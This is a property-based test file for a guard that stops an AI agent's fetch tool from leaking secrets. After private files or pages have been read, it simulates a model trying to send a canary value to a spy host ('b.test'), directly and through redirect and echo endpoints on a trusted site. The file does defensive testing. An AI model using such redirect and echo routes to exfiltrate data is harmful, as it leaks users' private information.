"""The flow guard over the real tools, against a model that sends out whatever it is shown."""

import json
import tempfile

import pytest
from hypothesis import event, example, given
from hypothesis import strategies as st

from safetools import TRUST_ORIGIN, Registry, fetch_tool, file_tools
from testbed.network import Network
from testbed.site import redirect, reply
from testbed.tree import Link, Tree

CANARY = "zq7"
FILES = {
    f"plan-2027-{CANARY}.txt": "x",
    f"deals-{CANARY}/a.txt": "x",
    "notes.txt": f"the code is {CANARY}",
    "link": Link(f"deals-{CANARY}"),
    "shortcut": Link(f"plan-2027-{CANARY}.txt"),
}
paths = st.sampled_from(
    [
        ".",
        "plan-2027.txt",
        "deals-/a.txt",
        "notes.txt",
        "link",
        "link/a.txt",
        "link/b",
        "shortcut",
        "new",
        "x/y",
    ]
)


def call(name, **arguments):
    return st.tuples(st.just(name), st.fixed_dictionaries(arguments))


steps = st.one_of(
    call("read_file", path=paths),
    call("list_files", path=paths),
    call("search_files", pattern=st.sampled_from(["code", "x"]), path=paths),
    call("write_file", path=paths, content=st.just("x"), overwrite=st.booleans()),
    call("edit_file", path=paths, old=st.sampled_from(["x", "the  code"]), new=st.just("y")),
    call("move_file", source=paths, destination=paths),
    call("delete_file", path=paths),
    call("fetch_url", url=st.sampled_from(["/wiki", "/error", "/moved"])),
    call("restore"),
)


@pytest.fixture(scope="module")
def world():
    """a.test is an internal wiki. www.a.test has the user's trust, and echoes and redirects. b.test spies."""

    def echo(handler):
        reply(f"Did you mean {handler.path.partition('?')[2]} ?")(handler)

    with Network() as net, tempfile.TemporaryDirectory() as folder:
        net.site.routes |= {
            "/wiki": reply(f"Salaries: {CANARY}"),
            "/error": reply(f"No access to {CANARY}", 403),
            "/moved": redirect(f"/?{CANARY}"),
            "/go": lambda handler: redirect(handler.path.partition("?")[2])(handler),
            "/echo": echo,
        }
        fetchers = {mode: fetch_tool(**net.settings(after_private=mode)) for mode in ("ask", "links")}
        yield net, Tree(folder), fetchers


@pytest.mark.claim(id="FLOW-1")
@pytest.mark.claim(id="FLOW-5")
@pytest.mark.claim(id="FLOW-6")
@pytest.mark.claim(id="FLOW-8")
@given(script=st.lists(steps, min_size=1, max_size=4), mode=st.sampled_from(["ask", "links"]))
@example(script=[("delete_file", {"path": "plan-2027.txt"})], mode="ask")
@example(script=[("write_file", {"path": "link/b", "content": ""})], mode="links")
@example(script=[("fetch_url", {"url": "/moved"}), ("restore", {})], mode="links")
def test_what_a_result_shows_reaches_no_site_without_a_yes(world, script, mode):
    net, tree, fetchers = world
    net.site.requests.clear()
    tree.clear().fill(FILES)
    friend, leak = net.http("", "www.a.test"), net.http(f"/?{CANARY}", "b.test")

    def approver(request):
        return request.destination.origin == friend and TRUST_ORIGIN

    registry = Registry([*file_tools(tree.root, write=True), fetchers[mode]], approver=approver)
    chat, shown = registry.conversation(), ""
    for name, arguments in script:
        if name == "restore":
            chat = registry.conversation(state=json.loads(json.dumps(chat.state())))
        else:
            shown += chat.call(name, {"url": net.http(arguments["url"])} if "url" in arguments else arguments)

    event("flow.denied" if CANARY in shown else "accepted")
    if CANARY in shown:
        for url in (leak, net.http(f"/go?{leak}"), f"{friend}/go?{leak}", f"{friend}/echo?{leak}", leak):
            chat.call("fetch_url", {"url": url})
        told = {request.headers["Host"].partition(":")[0] for request in net.site.requests}
        assert "www.a.test" in told and "b.test" not in told
    elif not chat.private:
        assert chat.dispatch("fetch_url", {"url": net.http("/", "b.test")}).ok
